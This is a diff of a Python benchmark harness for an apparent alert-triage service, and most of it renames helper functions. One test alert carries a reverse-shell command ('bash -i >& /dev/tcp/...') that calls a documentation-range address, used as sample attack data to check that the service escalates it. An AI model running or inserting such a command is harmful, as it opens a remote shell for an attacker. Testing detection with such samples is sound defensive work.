@@ -84,7 +84,7 @@ def run(options: dict[str, Any]) -> dict[str, Any]:
                 "episodes_still_due": first.due() + second.due(),
                 "other_flooded_tenant": _first_verdict(second),
             }
-            _until(lambda: not first.due() and not second.due())
+            until(lambda: not first.due() and not second.due())
             figures["flood_episodes_a_second"] = round(2 * options["sources"] / (time.perf_counter() - began))
             return figures
 
@@ -105,7 +105,7 @@ def _sustained(client: Client, lines: Path, options: dict[str, Any]) -> dict[str
             time.sleep(0.5)
         accepted = sum(post.result() for post in posts)
     posted = time.perf_counter() - began
-    _until(lambda: not client.due())
+    until(lambda: not client.due())
     return {
         "accepted_a_second": round(accepted / posted),
         "seconds_until_all_judged": round(time.perf_counter() - began, 1),
@@ -136,11 +136,11 @@ def _flood(sources: int) -> bytes:
 def _first_verdict(client: Client) -> float:
     began = time.perf_counter()
     client.post(_alert(time.time(), "attacked", "192.168.0.9", "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
-    _until(lambda: client.get("/api/v1/episodes", q="192.168.0.9", disposition="escalate").json()["count"])
+    until(lambda: client.get("/api/v1/episodes", q="192.168.0.9", disposition="escalate").json()["count"])
     return round(time.perf_counter() - began, 1)
 
 
-def _until(condition: Callable[[], object]) -> None:
+def until(condition: Callable[[], object]) -> None:
     deadline = time.monotonic() + LONGEST_WAIT
     while not condition():
         if time.monotonic() > deadline:
@@ -164,10 +164,10 @@ def _installation(home: Path, options: dict[str, Any]) -> Iterator[list[Client]]
             process = subprocess.Popen([*speed.COMMAND, *command], env=environment, stdout=subprocess.DEVNULL)
             stack.enter_context(process)
             stack.callback(process.terminate)
-        _until(lambda: _listens(port))
+        until(lambda: listens(port))
         # Start-up is no part of a sustained rate.
         clients[-1].post(_alert(time.time() - DAY, "idle", "10.0.0.1", "refused"))
-        _until(lambda: not clients[-1].due())
+        until(lambda: not clients[-1].due())
         yield clients
 
 
@@ -183,6 +183,6 @@ def _new_tenant(environment: dict[str, str]) -> list[str]:
     return [aisoc("token", "create", "--role", role).split()[-1] for role in ("sensor", "analyst")]
 
 
-def _listens(port: int) -> bool:
+def listens(port: int) -> bool:
     with socket.socket() as client:
         return client.connect_ex(("127.0.0.1", port)) == 0
